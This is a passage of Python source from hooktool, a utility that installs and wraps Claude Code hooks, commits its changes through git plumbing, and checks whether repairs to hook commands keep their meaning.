    def replaced(self, plan: Plan, project: Project) -> list[Hook]:
        """List the hooks that came from this template, or that one of its own stands for."""
        origins = plan.state.notes(project, "deployed")
        purposes = {self.purpose(hook, project) for hook in self.hooks}
        replaced = []
        for hook in plan.settings_hooks(project):
            came_from_here = origins.get(hook.stored_key) == str(self.folder)
            if came_from_here or self.purpose(hook, project) in purposes:
                replaced.append(hook)
        return replaced

    def deploy_script(self, plan: Plan, project: Project, name: str, force: bool) -> Drift | None:
        """Plan to copy one script into a project.

        If the project has a version that no template put there, somebody has edited it. Only
        `force` overwrites that.
        """
        script = self.scripts[name]
        path = project.folder / name
        write = Write(project, script.data, script.mode)
        old = plan.original(path) if is_plain_file(path, force) else None
        deployed_versions = plan.state.notes_to_change(project, "scripts", name)
        deployed_versions[sha256(script.data)] = True
        if old is not None and sha256(old) not in deployed_versions and not force:
            plan.kept[path] = write
            return Drift.EDITED
        if old == script.data and path.stat().st_mode & stat.S_IXUSR == script.mode & stat.S_IXUSR:
            return None
        plan.put(path, write)
        return Drift.MISSING if old is None else Drift.DIFFERS


def is_plain_file(path: Path, force: bool) -> bool:
    """Whether a regular file is there. Raise for anything else, unless `force` may replace it."""
    status = status_of(path, follow_symlinks=False)
    if not status:
        return False
    if stat.S_ISREG(status.st_mode):
        return True
    if stat.S_ISDIR(status.st_mode):
        raise ExpectedError(f"{tilde_path(path)} is a folder, not a regular file; move it away")
    if force:
        return False
    cause = f"{tilde_path(path)} is a link or not a regular file"
    raise ExpectedError(f"{cause}; move it away, or pass --force")


# --- Commits ---
# `install --commit` repeats our edits on git's own copy of each file, so that the user's
# uncommitted edits stay out of the commit.

GIT_OPERATIONS = {  # each by the mark that it leaves in .git
    "MERGE_HEAD": "merge",
    "rebase-merge": "rebase",
    "rebase-apply": "rebase or am",
    "CHERRY_PICK_HEAD": "cherry-pick",
    "REVERT_HEAD": "revert",
    "sequencer": "cherry-pick or revert",
    "BISECT_LOG": "bisect",
    "SQUASH_MSG": "squash merge",
}


class Repository:
    """The git repository that holds a project."""

    def __init__(self, root: Path, folder: Path) -> None:
        self.root = root  # the project's
        self.folder = folder  # git's own
        self.run = partial(run_git, root)
        self.query = partial(ask_git, root)

    @classmethod
    def of(cls, project: Project) -> Repository | None:
        if not project.root or not git_checkout(project.root):
            return None
        folder = ask_git(project.root, "rev-parse", "--absolute-git-dir")
        return cls(project.root, Path(folder)) if folder else None

    def refuse(self, cause: str) -> NoReturn:
        raise ExpectedError(f"{tilde_path(self.root)}: {cause}. Nothing was changed there.")

    def require_stable_branch(self) -> None:
        """Refuse during a merge or the like, or on no branch, where a change is soon undone."""
        for mark, operation in GIT_OPERATIONS.items():
            if (self.folder / mark).exists():
                self.refuse(f"a git {operation} is under way; finish it first")
        if self.run("ls-files", "--unmerged", "--", ":/"):
            self.refuse("git has conflicts there; resolve them first")
        if not self.query("symbolic-ref", "-q", "HEAD"):
            self.refuse("HEAD is detached; switch to a branch first")
        self.require_checked_out()

    def require_checked_out(self) -> None:
        """Refuse if a sparse checkout hides the settings, since new ones would replace them."""
        if self.query("config", "--bool", "core.sparseCheckout") != "true":
            return
        lines = decode_path(read_or_empty(self.folder / "info/sparse-checkout")).splitlines()
        globs = [Glob(line) for line in lines if line.strip("!/ ") and not line.startswith("#")]
        for name in (".claude/settings.json", PROJECT_COPY):
            if not is_checked_out(globs, git_prefix(self.root) + name):
                way_out = "`git sparse-checkout add .claude` brings it in"
                self.refuse(f".claude is outside the sparse checkout; {way_out}")

    def has_committed(self, path: Path) -> bool:
        """Whether a file is the same as in HEAD, apart from white space.

        We compare them ourselves, because `git status` would run the repository's filters.
        """
        committed = self.query("cat-file", "blob", f"HEAD:{git_name(self.root, path)}")
        present = decode_path(read_or_empty(path))
        return committed is not None and committed.split() == present.split()

    def read_listed(self, entries: dict[Path, GitEntry], path: Path) -> bytes | None:
        """Read a file as git has it in these entries."""
        if path in entries:
            return self.run("cat-file", "blob", entries[path].blob)
        # Untracked private settings and rules are read from disk, as the plan depends on them.
        has_rules_hook = self.root / PROJECT_COPY in entries
        if path.name in PRIVATE_FILES or (path.name == "hooktool.json" and has_rules_hook):
            return read_bytes(path)
        return None

    def may_add(self, path: Path, write: Write) -> bool:
        """Whether a file that git lacks may be committed. It must be all ours."""
        if real_path(str(path)) != str(path) or path.name in PRIVATE_FILES:
            return False
        return write.data == read_bytes(path) and not git_ignores(self.root, path)

    def replayed(self, listed: dict[Path, GitEntry], replan: Replanner) -> bytes:
        """Make our changes again, to the files as git lists them, so nobody else's come along.

        Returns input for `git update-index --index-info`.
        """
        entries = {path: entry for path, entry in listed.items() if stat.S_ISREG(entry.mode)}
        lines = []
        for path, write in replan(partial(self.read_listed, entries)).writes.items():
            if path in entries or self.may_add(path, write):
                lines.append(self.index_line(path, write, entries.get(path)))
            elif write.is_ours:
                cause = f"clones would lack {tilde_path(path)}"
                raise ExpectedError(f"{cause}, which git ignores or which was edited")
        return b"".join(lines)

    def index_line(self, path: Path, write: Write, old: GitEntry | None) -> bytes:
        """Store a write's content in git, and return its line for `update-index --index-info`."""
        blob = self.run("hash-object", "-w", "--no-filters", "--stdin", feed=write.data or b"")
        mode = write.mode or (old.mode if old else 0)
        if write.data is None:
            git_mode = b"0"  # removes the entry
        elif mode & stat.S_IXUSR:
            git_mode = b"100755"
        else:
            git_mode = b"100644"
        return b"%s %s\t%s\0" % (git_mode, blob.strip(), os.fsencode(git_name(self.root, path)))

    def signing_options(self) -> list[str]:
        """Sign as the user does, but never with a program that the repository names."""
        if self.query("config", "--bool", "commit.gpgsign") != "true":
            return []
        for name, scope in git_settings(self.root).items():
            if scope in ("local", "worktree") and re.fullmatch(r"gpg\..*(program|command)", name):
                cause = f"the repository's own {name} would be run to sign"
                raise ExpectedError(f"{cause}; commit by hand")
        return ["-S"]

    def tree_with(self, head: str, changes: bytes) -> str:
        """Make a tree of HEAD with these changes, through a temporary index."""
        index = self.folder / f"hooktool-index-{os.getpid()}"
        try:
            self.run("read-tree", head or "--empty", index=index)
            self.run("update-index", "-z", "--index-info", feed=changes, index=index)
            return self.run("write-tree", index=index).decode().strip()
        finally:
            index.unlink(missing_ok=True)

    def commit(self, replan: Replanner) -> str | None:
        """Commit through an index of our own, without git's hooks, which may stage other files.

        Returns the commit, or None if no file that git tracks has changed.
        """
        self.require_stable_branch()
        listing = self.run("ls-files", "-v", ".claude").splitlines()
        if not all(line.startswith(b"H") for line in listing):  # H marks an ordinary tracked file
            raise ExpectedError("a file under .claude is marked skip-worktree or assume-unchanged")
        head = self.query("rev-parse", "--verify", "HEAD") or ""
        committed = {}
        options = []
        if head:
            committed = git_entries(self.root, "ls-tree", "-r", head, ".claude")
            options = ["-p", head]
        if not (changes := self.replayed(committed, replan)):
            return None
        # The user's index needs our changes too, or it would show them as undone.
        staged = self.replayed(git_entries(self.root, "ls-files", "--stage", ".claude"), replan)
        options += [*self.signing_options(), "-m", "Install hooktool's hooks"]
        new = self.run("commit-tree", *options, self.tree_with(head, changes)).decode().strip()
        self.run("update-index", "-z", "--index-info", feed=staged)
        self.run("update-ref", "-m", "hooktool install", "HEAD", new, head)
        return new


def is_checked_out(globs: list[Glob], path: str) -> bool:
    """Whether a sparse checkout has a path. Unlike in .gitignore, the deepest match decides."""
    names = path.split("/")
    for depth in range(len(names), 0, -1):
        if glob := last_matching_glob(globs, names[:depth], is_folder=depth < len(names)):
            return not glob.is_exception
    return False


# --- Our own hooks ---


@dataclass
class Request:
    """What `install` or `uninstall` was asked for. They are one job in two directions."""

    projects: list[Project]
    installing: bool
    dry_run: bool = False
    template: Template | None = None
    force: bool = False
    watch: bool = False
    commit: bool = False
    skip: Sequence[str] = ()
    unskip: Sequence[str] = ()
    gone: Sequence[Project] = ()  # installed projects to forget, whose folders no longer exist


def rules_matcher(rules: list[Json]) -> str:
    """Return the narrowest plain matcher that brings every rule its calls."""
    names = []
    for rule in rules:
        if not (tools := exact_names(rule_tools(rule))):
            return "*"
        names += tools
    return "|".join(unique(names))


def our_registration(event: str, matcher: str, command: str, **fields: object) -> Registration:
    text = WRAPPED.with_command(command).text
    return Registration(event, matcher, {"type": "command", "command": text, **fields})


def pin_copy(plan: Plan, project: Project, root: Path, force: bool) -> None:
    """Give a project with rules its own hooktool.py.

    Refuse if git would give teammates the settings without that copy, or without the rules.
    """
    for name in (PROJECT_COPY, ".claude/hooktool.json"):
        if git_ignores(root, name) and not git_ignores(root, ".claude/settings.json"):
            cause = f"{project}: git ignores {name} but not the settings that need it"
            fix = f"Add `!{name}` to .gitignore (and stop ignoring its folder)"
            raise ExpectedError(f"{cause}. {fix}, then install again.")
    present = plan.current_bytes(project.pinned_copy)
    if present == started_source() and not project.pinned_copy.is_symlink():
        return
    if not force:
        refuse_downgrade(project.pinned_copy, present)
    plan.put(project.pinned_copy, Write(project, started_source(), 0o644))
    advice = "it belongs in git, with the settings and hooktool.json"
    plan.messages[project].append(f"pinned {PROJECT_COPY}; {advice}")


def unpin_copy(plan: Plan, project: Project) -> None:
    """Remove a project's hooktool.py, unless it is some other program of that name."""
    is_ours = b"\ndef check_command(" in (plan.current_bytes(project.pinned_copy) or b"")
    if project.root and is_ours:
        plan.put(project.pinned_copy, Write(project, None))


def deploy_template(plan: Plan, project: Project, template: Template, force: bool) -> None:
    if template.is_for_projects and not project.root:
        cause = "its hooks look for their scripts in the project"
        plan.messages[project].append(f"left the template out: {cause}")
        return
    for name, drift in template.deploy(plan, project, force).items():
        plan.messages[project].append(f"{drift.value} {name}")
        if drift is Drift.EDITED:
            path = tilde_path(project.folder / name)
            plan.errors.append(f"{path} differs from the template; --force overwrites it")


def our_hooks(plan: Plan, project: Project) -> list[Hook]:
    return [hook for hook in plan.settings_hooks(project) if hook.role]


def add_our_hooks(plan: Plan, project: Project, request: Request) -> None:
    """Register the rules hook if there are rules, and the watch hook if it is wanted."""
    have = our_hooks(plan, project)
    roles = {hook.role for hook in have}
    rules = rules_in(plan.config(project))
    want = {}
    if rules:
        matcher, command = rules_matcher(rules), check_command(project.scope)
        registration = our_registration("PreToolUse", matcher, command, onFailure="block")
        want[f"the hook for {plural(len(rules), 'rule')}"] = registration
        if project.root:
            pin_copy(plan, project, project.root, request.force)
    elif "check" in roles:
        unpin_copy(plan, project)
    if request.watch or "watch" in roles:
        want["the watch hook"] = our_registration("SessionStart", "", WATCH_COMMAND, timeout=30)
    if plan.register(project, have, list(want.values())):
        message = f"registered {' and '.join(want)}" if want else "removed hooktool's own hooks"
        plan.messages[project].append(message)


def remove_our_hooks(plan: Plan, project: Project) -> None:
    have = our_hooks(plan, project)
    if any(hook.is_rules_hook for hook in have):
        names = ", ".join(rule.name for rule in RulesFile(project).rules) or "all"
        path = tilde_path(project.config_path)
        plan.messages[project].append(f"these rules in {path} no longer apply: {names}")
        unpin_copy(plan, project)
    if plan.register(project, have, []):
        plan.messages[project].append("removed hooktool's own hooks")


def plan_registrations(plan: Plan, project: Project, request: Request) -> None:
    """Bring the template's hooks and our own in or out."""
    plan.settings_hooks(project)  # refuses a file that cannot be read
    if project.shares_user_folder and not project.stands_for_user:
        project.destination(project.settings_path)  # refuses, naming where the link leads
    if not project.can_have_rules:
        return
    if not request.installing:
        remove_our_hooks(plan, project)
        return
    if request.template:
        deploy_template(plan, project, request.template, request.force)
    add_our_hooks(plan, project, request)


# --- Wrapping ---
# `install` and `uninstall` make the same plan, in opposite directions.


class Rewrap(NamedTuple):
    hook: Hook
    form: Form  # its new form


class RegistrationKey(NamedTuple):
    """A registration, in any version of its file."""

    path: Path
    key: str


def rewrap(plan: Plan, source: Source, wanted: Mapping[RegistrationKey, Form]) -> list[Rewrap]:
    """Plan to wrap or unwrap the hooks in one file, and list those that change.

    `wanted` gives each hook an example, such as WRAPPED or BARE, whose prefix it is to have.
    """
    changes = []
    for hook in source.hooks:
        example = wanted.get(RegistrationKey(hook.path, hook.stored_key), hook.form)
        if hook.form.has_prefix_of(example):
            continue
        if hook.form.is_wrapped or not hook.why_unwrappable():
            changes.append(Rewrap(hook, hook.form.with_prefix_of(example)))
    if changes:
        forms = {change.hook.command_keys: change.form for change in changes}
        plan.edit(source.project, source.document.with_commands(forms))
    return changes


class InstallPlan(Plan):
    """Plans `install` or `uninstall`: first registrations, and then each hook's prefix."""

    def __init__(self, request: Request, state: InstallState, failures: dict[Project, str]) -> None:
        super().__init__(state, failures)
        self.request = request
        self.wanted: dict[RegistrationKey, Form] = {}
        self.rewraps: list[Rewrap] = []
        cached_destination.cache_clear()  # a plan is made again when files have changed
        for project in self.without_failed(request.projects):
            with self.catching_failure_of(project):
                self.plan_project(project)
        self.named = dict.fromkeys(self.without_failed(request.projects))  # a set that keeps order
        self.inventory = Inventory(with_neighbours(request.projects, self.state), self.document)
        for family in self.inventory.families(self.inventory.hooks(*self.named)):
            self.choose_wrapping(family)
        for project in self.named:
            with self.catching_failure_of(project):
                self.rewrap_project(project)

    def plan_project(self, project: Project) -> None:
        """Plan a project's registrations, unless its repository is in no state for that."""
        needs_a_branch = self.request.template or self.request.commit
        if needs_a_branch and (repository := Repository.of(project)):
            repository.require_stable_branch()
        plan_registrations(self, project, self.request)
        path = project.settings_path
        is_new = path in self.writes and self.original(path) is None
        if is_new and (repository := Repository.of(project)):
            repository.require_checked_out()

    def rewrap_project(self, project: Project) -> None:
        for source in self.inventory.own_sources(project):
            self.rewraps += rewrap(self, source, self.wanted)
        for file in self.inventory.sources(project):
            if file.document.error:
                self.messages[project].append(f"left {file.path.name}: {file.flaws[0].cause}")

    def choose_wrapping(self, family: list[Hook]) -> None:
        """Decide whether the copies of a hook are to be wrapped or bare, and note it in `wanted`.

        All are changed alike, or none is, because two spellings would run twice.
        """
        reason = self.reason_to_leave(family)
        example = WRAPPED if self.request.installing and not reason else BARE
        changing = [hook for hook in family if not hook.form.has_prefix_of(example)]
        obstacles = {hook: self.obstacle(hook, example) for hook in changing}
        for hook in changing:
            if obstacles[hook]:
                self.leave_family(family, obstacles, stuck=hook)
                return
        for hook in family:
            self.wanted[RegistrationKey(hook.path, hook.stored_key)] = example
            if reason:
                self.leave(hook, reason)

    def leave_family(self, family: list[Hook], obstacles: dict[Hook, str], stuck: Hook) -> None:
        """Leave every copy of a hook as it is, because one of them cannot be changed."""
        as_one = f"the client runs it as one with its copy in {tilde_path(stuck.path)}"
        for hook, obstacle in obstacles.items():
            self.leave(hook, obstacle or f"{as_one} ({obstacles[stuck]})")
        if stuck.project in self.failures:  # the others may have been written before it failed
            for hook in family:
                self.wanted[RegistrationKey(hook.path, hook.stored_key)] = stuck.form

    def leave(self, hook: Hook, reason: str) -> None:
        self.messages[hook.project].append(f"left {hook.name} ({hook.event}): {reason}")

    def note_skips(self, hook: Hook) -> None:
        """Remember --skip for a hook, or forget it for --unskip."""
        names = set(hook.names)
        if names.intersection(self.request.unskip):
            for name in names:
                self.state.notes(hook.project, "skipped").pop(name, None)
        for name in names.intersection(self.request.skip):
            if hook.project in self.named:
                self.state.notes_to_change(hook.project, "skipped")[name] = True

    def reason_to_leave(self, family: list[Hook]) -> str | None:
        """Say why a hook that could be wrapped is to stay bare, if it is."""
        if not self.request.installing or family[0].is_ours:
            return None
        for hook in family:
            self.note_skips(hook)
        if any(map(self.state.is_skipped, family)):
            undo = f"`install --unskip {shlex.quote(family[0].name)}` records it again"
            return f"it still runs, but unrecorded, as --skip asked; {undo}"
        for hook in family:
            if reason := self.why_it_would_see_us(hook):
                return reason
        return None

    def why_it_would_see_us(self, hook: Hook) -> str | None:
        """Say how a hook could notice the wrapper, with its scripts as this plan leaves them."""
        if hook.project not in self.named or hook.why_unwrappable():
            return None
        if template := self.request.template:
            return why_sees_the_wrapper(
                files_of(hook, hook.project, template.texts_in(hook.project))
            )
        return code_of(hook).why_it_sees_us

    def obstacle(self, hook: Hook, example: Form) -> str:
        """Say why a hook cannot be wrapped, or unwrapped, as the example is."""
        if hook.is_editable and hook.project not in self.named:
            return self.why_not_named(hook.project)
        if (example.is_wrapped or not hook.is_editable) and (reason := hook.why_unwrappable()):
            return reason
        reason = why_unwritable(hook, example)
        if reason and hook.document.is_json:
            self.errors.append(reason)
        return reason or ""

    def why_not_named(self, project: Project) -> str:
        if project in self.failures:
            return "which could not be changed"
        return f"not named: add {shlex.quote(str(project.root or '--user'))}"

    def replan(self, project: Project, read: Callable[[Path], bytes | None]) -> Plan:
        """Plan the same changes to one project, on other versions of its files, such as git's."""
        plan = Plan(self.state, read=read)
        plan_registrations(plan, project, self.request)
        for file in own_files(project):
            rewrap(plan, read_source(project, file, plan.document), self.wanted)
        return plan


class Installation:
    """What came of a request."""

    def __init__(self, request: Request, rounds: list[Round]) -> None:
        self.request = request
        self.plan: InstallPlan = rounds[-1].plan
        self.projects = self.plan.without_failed(request.projects)
        self.inventory = Inventory(self.projects, self.plan.document)
        self.messages: dict[Project, list[str]] = defaultdict(list)
        self.errors = list(self.plan.failures.values())
        self.rewraps: dict[tuple[Path, Keys], Rewrap] = {}  # from the first form to the last
        for plan, done in rounds:
            self.add_round(plan, set(done))
        self.errors += self.unknown_names()

    def add_round(self, plan: InstallPlan, done: set[Path]) -> None:
        """Add what one attempt did. There are several if a plan had to be made again."""
        self.errors += plan.errors
        for project, messages in plan.messages.items():
            self.messages[project] += messages
        for change in plan.rewraps:
            if change.hook.path in done:
                place = change.hook.path, change.hook.keys
                earliest = self.rewraps.get(place, change)
                self.rewraps[place] = Rewrap(earliest.hook, change.form)

    def unknown_names(self) -> Iterator[str]:
        for flag, names in (("--skip", self.request.skip), ("--unskip", self.request.unskip)):
            for name in names:
                hooks = self.inventory.hooks(*self.projects)
                if not any(name in hook.names for hook in hooks):
                    yield f"{flag} {name}: no hook has that name or id"


def update_state(done: Installation) -> None:
    """Note what is now wrapped, and forget the projects that have nothing left to record."""
    forgotten = set(done.request.gone)
    for project in done.projects:
        has_wrapped = any(hook.form.is_wrapped for hook in done.inventory.hooks(project))
        is_uninstalled = not done.request.installing and not has_wrapped
        if not holds_hooks(str(project.root)) or is_uninstalled:
            forgotten.add(project)
    state = done.plan.state
    state.projects = [project for project in state.projects if project not in forgotten]
    for project in done.projects:
        note_wrapped(state, done.inventory, project)
        drop_stale_notes(state, done.inventory.hooks(project), project)
    state.save()
    write_runtime_indexes(state, done.inventory, done.projects)


def tracked_among(plan: Plan, project: Project, root: Path) -> list[str]:
    """List the files that a plan writes in a project, and that git tracks."""
    written = [real_path(str(path)) for path in plan.writes if plan.writes[path].project == project]
    tracked = tracked_under(root, *written) if written else []
    return [str(path.relative_to(root)) for path in tracked]


def commit_changes(plan: InstallPlan, project: Project) -> Iterator[str]:
    """Commit our changes in one project, and yield what to tell the user."""
    if not (repository := Repository.of(project)):
        yield "not committed: no git repository"
        return
    if git_ignores(repository.root, ".claude/settings.json"):
        yield "not committed: git ignores .claude"
        return
    if commit := repository.commit(partial(plan.replan, project)):
        yield f"committed {commit[:10]}"
    elif changed := tracked_among(plan, project, repository.root):
        cause = "builds on edits that are not committed, or was reached through a link"
        yield f"not committed: the change to {first_few(changed)} {cause}; commit it by hand"
    else:
        yield "not committed: nothing of hooktool's can be committed by itself"
    if project.config_path.exists() and not repository.has_committed(project.config_path):
        yield "your hooktool.json is not committed, so it binds nobody else yet"
        yield "commit it, then run this again to commit the hook that applies it"


def run_request(request: Request) -> Installation:
    """Install or uninstall: plan, write, update the state, and perhaps commit."""
    make_plan = partial(InstallPlan, request)
    if request.dry_run:
        return Installation(request, plan_and_apply(make_plan, InstallState.load(), dry_run=True))
    with locked():
        state = InstallState.load()
        if request.installing and request.projects:
            install_runtime(state, request.force)
            state.projects += request.projects
        done = Installation(request, plan_and_apply(make_plan, state, dry_run=False))
        update_state(done)
        if request.commit:
            for project in done.projects:
                try:
                    done.messages[project] += commit_changes(done.plan, project)
                except ExpectedError as error:
                    done.errors.append(f"{project}: not committed: {error}")
    return done


# --- Checking repairs ---
# By reading alone: a repair that cannot be shown to be safe and whole is not made.

# Options of interpreters and runners that are known not to change the folder.
OPTION_THAT_KEEPS_FOLDER = re.compile(
    r"-[BEIOSbeiqsuvx]+|--(quiet|script|frozen|locked|no-project|no-sync|no-warnings|with)"
)
CHANGES_FOLDER = re.compile(r"\b(cd|pushd|popd|chdir)\b")
ASKS_FOR_FOLDER = re.compile(r"\b(os\.getcwd|Path\.cwd|process\.cwd)\(\)")
# As in open("rules.txt"). The group is the path.
OPENS_RELATIVE = re.compile(r"""\b(?:open|Path|readFileSync|existsSync)\(\s*["']([\w.][^"'\n]*)""")
# An argparse argument that is marked as required, or is positional and has no `nargs`.
NEEDS_ARGUMENT = re.compile(r"""add_argument\((.*required=True|["']\w(?!.*nargs))""")
OTHER_USE = "a variable that holds its script's path is also used in another way"


def changed_meaning(before: CommandLine, after: CommandLine) -> str | None:
    """Say why a repaired command might not do what the old one does from the project's root."""
    if len(before.words) != len(after.words):
        return "the repair would change its words"
    for old, new in zip(before.words, after.words):
        if old.value != new.value and not names_same_file(old, new, after):
            return OTHER_USE
    for script in before.scripts:
        if script.is_relative and (risk := folder_risk(before, script) or own_path_risk(script)):
            return risk
    return None


def names_same_file(old: Word, new: Word, line: CommandLine) -> bool:
    """Whether a repair changed a word only into another path to the same file."""

    def path_in(word: Word) -> str:
        return from_root(line.project, word.value.removeprefix(f"{new.assigns}="))

    if path_in(old) != path_in(new):
        return False
    if new.assigns:
        return is_private_variable(new, line)
    return new in file_words(line)


def is_private_variable(assignment: Word, line: CommandLine) -> bool:
    """Whether a variable is read only as $NAME or ${NAME}, and no other program inherits it."""
    if "export" in line.text:
        return False
    if any(assignment in step.lead_in for step in line.steps):  # as in `NAME=value program`
        return False
    name = assignment.assigns
    plain_uses = sum(use.name == name for use in uses_in(line.words))
    mentions = len(re.findall(rf"\b{name}\b", line.text))
    return mentions == plain_uses + 1  # the one more is the assignment


def folder_risk(line: CommandLine, script: Script) -> str | None:
    """Say why a relative script may not be the one at the root."""
    for word in (*script.step.lead_in, *script.step.args):
        is_option = word.start < script.word.start and word.value.startswith("-")
        if is_option and not OPTION_THAT_KEEPS_FOLDER.fullmatch(word.value):
            return f"an option before {script} may change the folder"
    if any(may_change_folder(step, line) for step in line.steps_before(script)):
        return f"a step before {script} may change the folder"
    return None


def may_change_folder(step: ShellCommand, line: CommandLine) -> bool:
    if step.is_sourcing:
        text = "".join(script.text for script in line.scripts if script.step is step)
        return not text or bool(CHANGES_FOLDER.search(text))
    return step.name == "eval" or bool(CHANGES_FOLDER.search(step.text))


def own_path_risk(script: Script) -> str | None:
    """Say why a script that works under a relative path may not under its full one."""
    if not script.is_posix_shell:
        return None
    holders = "|".join(own_path_holders(script.text))
    own_path = rf"\$\{{?({holders})\b|\$\(dirname"  # such as $0, ${BASH_SOURCE or $(dirname
    follows_a_slash = re.search(rf'/"?({own_path})', script.text)  # as in "$PWD/$0"
    root_has_space = re.search(r"\s", str(script.project.root))
    if follows_a_slash or (root_has_space and has_unquoted(own_path, script.text)):
        return f"{script} builds paths from its own in a way that a full path would break"
    return None


def own_path_holders(text: str) -> list[str]:
    """List the variables that hold the path that a script was started by, or a part of it.

    `here=$(dirname "$0")` makes `here` one of them. `here=$(realpath "$0")` does not, since its
    value is the same however the script was started.
    """
    holders = ["0", "BASH_SOURCE"]
    for name, value in re.findall(r"(\w+)=([^;\n]*)", text):
        is_resolved = re.search(r"\b(pwd|realpath|readlink|basename|awk)\b", value)
        if not is_resolved and re.search(rf"\$\{{?({'|'.join(holders)})\b", value):
            holders.append(name)
    return holders


def has_unquoted(use: str, text: str) -> bool:
    """Whether the regex `use` matches in some word of shell text, before any quote in that word."""
    for step in every_command(text):
        for word in (step.program, *step.args):
            spelling = word.source[word.start : word.end]
            if not word.assigns and re.match(rf"""[^"']*({use})""", spelling):
                return True
    return False


def relative_files(text: HookText) -> Iterator[str]:
    """Yield the relative paths that a text seems to open or run."""
    if not text.is_shell:
        yield from OPENS_RELATIVE.findall(text.code)
        return
    words = shell_words(text.code, {})
    for word, following in zip(words, words[1:]):
        if word.value in ("<", ">", ">>") and "." in following.value:
            yield following.value
    for step in every_command(text.code):
        if step.script_file:
            yield step.script_file.value
        if step.name not in ("echo", "printf", "case", "[["):
            yield from (word.value.rpartition("=")[2] for word in step.args if not word.has_quotes)


def path_that_needs_the_root(hook: Runnable) -> str | None:
    """Return a relative path with which the hook works only from the project's root."""
    for text in code_of(hook).texts:
        if CHANGES_FOLDER.search(text.code):
            return None
        if "CLAUDE_PROJECT_DIR" not in text.code and (found := ASKS_FOR_FOLDER.search(text.code)):
            return found[0]
        for path in relative_files(text):
            if is_project_file(hook.project, path):
                return path
    return None


def is_project_file(project: Project, path: str) -> bool:
    """Whether a relative path names a file in the project, or a place in one of its subfolders."""
    name = path.strip("./")
    if UNKNOWN in path or path.startswith("/") or not name:
        return False
    full = f"{project.root}/{path}"
    if os.path.isfile(full):
        return True
    return "/" in name and os.path.isdir(parent(full))


def remaining_defect(hook: Runnable, workspace: Workspace) -> str | None:
    """Say what a repaired hook would trip on next. Half a repair can make a silent hook block."""
    checks = [each for each in CHECKS.values() if each.sets_status]
    checks += [CHECKS["relative-path"], CHECKS["stdio-path"]]
    for finding in findings_on(hook, checks, workspace):
        stops_it = finding.status == "broken" and not finding.script
        if stops_it or not finding.check.sets_status:
            return finding.message
    for script in command_line(hook).scripts:
        if is_read_by_sh_by_default(script):
            return f"{script} has no #! line, so sh would read it"
    return defect_in_loaded_files(hook, workspace)


def is_read_by_sh_by_default(script: Script) -> bool:
    """Whether making a script executable would hand it to sh, though it may not be shell text."""
    if not script.is_direct or not script.text or os.access(str(script.path), os.X_OK):
        return False
    return not script.text.startswith("#!") and not str(script).endswith(".sh")


def defect_in_loaded_files(hook: Runnable, workspace: Workspace) -> str | None:
    """Say what would fail in the files that a repaired hook goes on to load."""
    code = code_of(hook)
    if name := needed_but_missing(code):
        return f"it needs {name}, which does not exist"
    for text in code.texts[1:]:  # the first is the command itself
        if text.is_shell and (fault := shell_script_fault(text, code.full_text, hook, workspace)):
            return f"{tilde_path(text.path)} {fault}"
    has_arguments = any(script.arguments for script in command_line(hook).scripts)
    if NEEDS_ARGUMENT.search(code.full_text) and not has_arguments:
        return "its script wants an argument, and exits 2 without one"
    return None


def needed_but_missing(code: HookCode) -> str | None:
    """Return a missing file that the code names, other than in a here-document."""
    outside_here_documents = " ".join(word.value for word in shell_words(code.full_text, {}))
    for name in code.files.missing:
        if name in outside_here_documents or "<<" not in code.full_text:
            return name
    return None


def shell_script_fault(
    text: HookText, all_code: str, hook: Runnable, workspace: Workspace
) -> str | None:
    if fatal_line(parsers_of(workspace), "bash", text.code):
        return "has a syntax error"
    steps = list(every_command(text.code))
    if re.search(r"\s", str(hook.project.root)) and any(map(splits_the_root, steps)):
        return "has an unquoted $CLAUDE_PROJECT_DIR"
    for step in steps:
        if is_needed(step, all_code) and not which(workspace.inventory, hook.project, step.name):
            return f"calls {step.public_name(step.program) or 'a program'}, which is not on PATH"
    return None


def is_needed(step: ShellCommand, code: str) -> bool:
    """Whether a step starts a program on PATH that the code cannot do without.

    Code that looks for the program, as with `command -v jq`, is taken to manage without it, unless
    `exit 2` follows on that line or the next two.
    """
    if not is_outside_program(step.program.value, code):
        return False
    looks_for_it = rf"(command +-v|which|type|hash) +{re.escape(step.name)}\b"
    then_blocks = r"(.*\n){0,2}.*exit 2"
    return not re.search(f"{looks_for_it}(?!{then_blocks})", code)


def splits_the_root(step: ShellCommand) -> bool:
    """Whether a step has $CLAUDE_PROJECT_DIR unquoted, where a space in it would do harm."""
    if step.name in ("echo", "[[", "case"):
        return False
    uses = uses_in(word for word in (step.program, *step.args) if not word.assigns)
    return any(use.name == "CLAUDE_PROJECT_DIR" and not use.is_quoted for use in uses)


def why_not_repair(hook: Runnable, command: str, workspace: Workspace) -> str | None:
    """Say why a hook must not get this repaired command, if it must not."""
    repaired = hook
    before = command_line(hook)
    if command != hook.form.command:
        repaired = copy.copy(hook)
        repaired.form = hook.form.with_command(command)
        if change := changed_meaning(before, command_line(repaired)):
            return change
    if obstacle := remaining_defect(repaired, workspace):
        return obstacle
    if isinstance(hook, Hook) and (path := path_that_needs_the_root(repaired)):
        return f"{path} is relative too, and only you can say whether it is meant from the root"
    return None


def why_it_may_not_pass(hook: Hook, workspace: Workspace, ignored_fault: str = "") -> str | None:
    """Say why we cannot be sure that a guard ends an ordinary call with status 0.

    Only its firings can tell. Since its last edit, it must have had no fault but `ignored_fault`,
    and must have passed some call: one to each tool on which it has ever refused.
    """
    activity = workspace.log.activity(hook, probes=True)
    edited_at = code_of(hook).edited_at
    passed, refused = set(), set()  # names of tools
    for series in activity.series:
        for when, outcome in Activity([series], activity.outcomes).timed():
            if outcome.fault not in (None, ignored_fault) and when >= edited_at:
                return "fails on ordinary calls"
            if outcome.is_refusal:
                refused.add(series.tool)
            elif not outcome.fault and zero_if_future(when) >= edited_at:
                passed.add(series.tool)
    if passed and passed >= refused:
        return None
    return "has not been seen to pass an ordinary call with status 0"


def why_not_fail_closed(hook: Hook, findings: list[Finding], workspace: Workspace) -> str | None:
    """Say why failing closed might block ordinary calls."""
    if any(each.status == "broken" and not each.check.repairable for each in findings):
        return "cannot start"
    is_being_repaired = any(finding.edits for finding in findings)
    ignored_fault = "not-found" if is_being_repaired else ""  # the repair ends that fault
    if doubt := why_it_may_not_pass(hook, workspace, ignored_fault):
        return doubt
    if not hook.project.root and needs_a_project(hook):
        return "runs a script that another project may lack"
    if not is_being_repaired and (path := path_that_needs_the_root(hook)):
        return f"needs {path}, which is not found after a `cd`"
    return None


# --- Repairs ---


def repaired_command(hook: Runnable, findings: Iterable[Finding]) -> str:
    edits = chain.from_iterable(finding.edits for finding in findings)
    return apply_edits(hook.form.command, set(edits))


